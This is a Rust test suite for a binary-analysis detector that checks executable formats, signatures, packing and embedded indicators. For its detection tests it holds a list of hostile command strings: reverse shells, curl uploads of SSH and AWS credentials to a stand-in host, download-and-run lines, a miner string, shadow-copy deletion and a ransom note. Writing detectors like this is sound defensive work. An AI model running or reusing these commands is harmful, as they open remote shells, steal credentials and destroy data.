//! Inspects programs that are built in code. The strings in them are inert and model-labelled.

#![allow(clippy::unwrap_used, reason = "a test's helpers fail by panicking")]

mod build;

use std::collections::BTreeSet;

use arbitraitor_detector_binary::Binary;
use arbitraitor_sdk::detector::{Context, Detector, Report};
use arbitraitor_sdk::{Artifact, Finding, Severity};
use build::{elf, fat, macho, noise, pe};
use proptest::prelude::*;
use proptest::sample::Index;
use proptest::test_runner::RngSeed;

const HARMFUL: [(&str, &str); 11] = [
    ("reverse-shell", "bash -i >& /dev/tcp/c2.invalid/4444 0>&1"),
    ("reverse-shell", "nc c2.invalid 4444 -e /bin/sh"),
    ("reverse-shell", "/usr/bin/ncat -e /bin/bash c2.invalid 4444"),
    ("sends-credentials", "curl -F f=@$HOME/.ssh/id_rsa https://c2.invalid/u"),
    ("sends-credentials", "curl https://c2.invalid/u -T ~/.aws/credentials"),
    ("sends-credentials", "cat ~/.ssh/id_ed25519 | curl -d @- https://c2.invalid"),
    ("runs-from-address", "curl -s http://192.0.2.7/x | sh"),
    ("runs-from-address", "cd /tmp; wget http://192.0.2.7/x; chmod 777 x; ./x"),
    (
        "miner",
        "-o stratum+tcp://pool.invalid:3333 -u 4AAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAA\
         AAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAA.rig",
    ),
    ("ransom", "vssadmin.exe Delete Shadows /All /Quiet"),
    ("ransom", "All your files have been encrypted!\r\nSend 1 bitcoin to get them back."),
];

const HONEST: [&str; 11] = [
    "/dev/tcp/*/*",
    "bash -i >& /dev/tcp/HOST/PORT 0>&1",
    "echo > /dev/tcp/db.invalid/5432",
    "usage: nc -l -p 1234 -e /bin/sh",
    "curl -fsSL https://get.invalid/install.sh | sh",
    "curl http://169.254.169.254/latest/meta-data/iam/security-credentials/",
    "curl -d @~/.ssh/id_rsa.pub https://keys.invalid",
    "curl --key ~/.ssh/id_rsa -T report.txt https://files.invalid",
    "stratum+tcp://pool.invalid:3333",
    "Your files are encrypted at rest.",
    "rm -rf / --no-preserve-root",
];

fn inspect(bytes: &[u8]) -> Report {
    Binary::inspect(&Artifact::from_bytes(bytes), &Context::new("application/x-executable"))
        .unwrap()
}

fn finding(bytes: &[u8], id: &str) -> Finding {
    let mut findings = inspect(bytes).findings.into_iter();
    findings
        .find(|finding| finding.id == format!("binary:{id}"))
        .unwrap_or_else(|| panic!("no {id}"))
}

/// The ids of the findings that would not pass.
fn alarms(bytes: &[u8]) -> Vec<String> {
    let findings = inspect(bytes).findings.into_iter();
    let alarms = findings.filter(|finding| finding.severity > Severity::Low);
    alarms.map(|finding| finding.id.replace("binary:", "")).collect()
}

#[test]
fn each_format_is_described() {
    let (none, some) = ("Has no embedded signature", "Has an embedded signature");
    let module = elf(b"~Module signature appended~\n");
    let both = "64-bit Mach-O executable for x86-64, dynamically linked; \
                64-bit Mach-O executable for ARM64, dynamically linked";
    for (bytes, format, signature) in [
        (elf(b""), "64-bit ELF executable for x86-64, statically linked", none),
        (module, "64-bit ELF executable for x86-64, statically linked", some),
        (pe(b"text", false, b""), "64-bit PE executable for ARM64, dynamically linked", none),
        (pe(b"text", true, b""), "64-bit PE executable for ARM64, dynamically linked", some),
        (macho(12, true), "64-bit Mach-O executable for ARM64, dynamically linked", some),
        (fat(&[macho(7, false), macho(12, true)]), both, "Has an embedded signature in part"),
        (
            fat(&[[&b"!<arch>\n"[..], &[0; 1016]].concat()]),
            "64-bit Mach-O static library for x86-64",
            none,
        ),
    ] {
        assert_eq!(finding(&bytes, "format").description, format);
        assert_eq!(finding(&bytes, "signature").title, signature, "{format}");
        assert_eq!(finding(&bytes, "machine-code").severity, Severity::Low);
        assert!(alarms(&bytes).is_empty(), "{format}");
    }
}

#[test]
#[cfg(all(target_os = "linux", target_env = "gnu"))]
fn a_real_program_is_described_and_passes() {
    let bytes = std::fs::read("/bin/sh").unwrap();
    assert!(finding(&bytes, "format").description.contains("ELF executable"));
    assert!(alarms(&bytes).is_empty());
}

#[test]
fn packing_is_seen_by_marks_and_by_entropy() {
    let mut stamped = elf(b"");
    stamped[200..204].copy_from_slice(b"UPX!");
    for bytes in
        [stamped, pe(b"UPX1", false, b""), elf(&noise(9000)), pe(b"text", false, &noise(9000))]
    {
        assert_eq!(alarms(&bytes), ["packed"]);
    }
    assert!(alarms(&[elf(&[0x90; 9000]), noise(90_000)].concat()).is_empty(), "data is not code");
}

#[test]
fn a_cut_file_is_malformed_and_still_searched() {
    for bytes in [elf(b"code"), pe(b"text", false, b"code"), fat(&[macho(7, false)])] {
        assert_eq!(alarms(&bytes[..bytes.len() - 1]), ["malformed"]);
    }
    let bytes = [b"\x7fELF\0", HARMFUL[0].1.as_bytes()].concat();
    assert_eq!(alarms(&bytes), ["reverse-shell", "malformed"]);
}

#[test]
fn whole_harmful_commands_are_high_in_ascii_and_utf16() {
    for (id, text) in HARMFUL {
        let wide: Vec<_> = text.encode_utf16().flat_map(u16::to_le_bytes).collect();
        for bytes in [elf(text.as_bytes()), pe(b"text", false, &wide)] {
            assert_eq!(alarms(&bytes), [id], "{text}");
            assert_eq!(finding(&bytes, id).severity, Severity::High);
        }
    }
}

#[test]
fn the_words_of_an_attack_are_not_one() {
    for text in HONEST {
        assert!(alarms(&elf(text.as_bytes())).is_empty(), "{text}");
    }
}

#[test]
fn a_string_is_found_across_the_edge_of_a_read() {
    for before_edge in 0..45 {
        let padding = vec![0; (256 << 10) - 1024 - before_edge];
        let bytes = [&elf(b""), &padding, HARMFUL[0].1.as_bytes()].concat();
        assert_eq!(finding(&bytes, "reverse-shell").evidence.as_deref(), Some(HARMFUL[0].1));
    }
}

#[test]
fn addresses_become_indicators_without_credentials() {
    let text =
        b"see https://me:pw@a.invalid:8/x?key=1.\0http://%s/\0http://127.0.0.1/\0ftp://192.0.2.7";
    let values: Vec<_> =
        inspect(&elf(text)).indicators.into_iter().map(|found| found.value).collect();
    assert_eq!(values, ["ftp://192.0.2.7", "https://a.invalid:8/x", "192.0.2.7", "a.invalid"]);
}

#[test]
fn ordinary_addresses_cannot_crowd_out_a_suspect_one() {
    let many: String = (0..500).map(|n| format!("https://docs.invalid/{n}\0")).collect();
    let bytes = elf(format!("{many}http://192.0.2.7/x").as_bytes());
    let indicators = inspect(&bytes).indicators;
    assert_eq!((indicators.len(), indicators[0].value.as_str()), (131, "http://192.0.2.7/x"));
    assert!(finding(&bytes, "addresses").description.contains("There are more"));
}

#[test]
fn the_manifest_declares_exactly_what_is_reported() {
    let flood = elf(&b"://\0".repeat(5000));
    let samples = HARMFUL.map(|(_, text)| elf(text.as_bytes()));
    let samples = samples.into_iter().chain([flood, elf(&noise(9000)), Vec::new()]);
    let reported: BTreeSet<_> =
        samples.flat_map(|bytes| inspect(&bytes).findings).map(|finding| finding.id).collect();
    let manifest: toml::Table = include_str!("../../plugin.toml").parse().unwrap();
    assert_eq!(reported, manifest["findings"].as_table().unwrap().keys().cloned().collect());
}

proptest! {
    #![proptest_config(ProptestConfig {
        rng_seed: RngSeed::Fixed(1),
        failure_persistence: None,
        ..ProptestConfig::default()
    })]

    #[test]
    fn damaged_headers_are_described_or_called_malformed(
        edits in proptest::collection::vec(any::<(Index, u8)>(), 1..12),
    ) {
        for mut bytes in [elf(b"code"), pe(b"text", true, b"code"), macho(7, true), fat(&[macho(7, true)])] {
            for (at, byte) in &edits {
                *at.get_mut(&mut bytes[..400]) = *byte;
            }
            let findings = inspect(&bytes).findings;
            let has = |id| findings.iter().any(|finding| finding.id == id);
            prop_assert_ne!(has("binary:format"), has("binary:malformed"));
        }
    }

    #[test]
    fn any_mix_of_fragments_gives_each_finding_once(
        pieces in proptest::collection::vec(any::<(Index, Index)>(), 1..20),
    ) {
        let piece = |(text, cut): &(Index, Index)| {
            let text = text.get(&HARMFUL).1;
            &text[cut.index(text.len())..]
        };
        let mut ids = alarms(&elf(pieces.iter().map(piece).collect::<String>().as_bytes()));
        ids.sort();
        prop_assert!(ids.windows(2).all(|pair| pair[0] != pair[1]));
    }
}
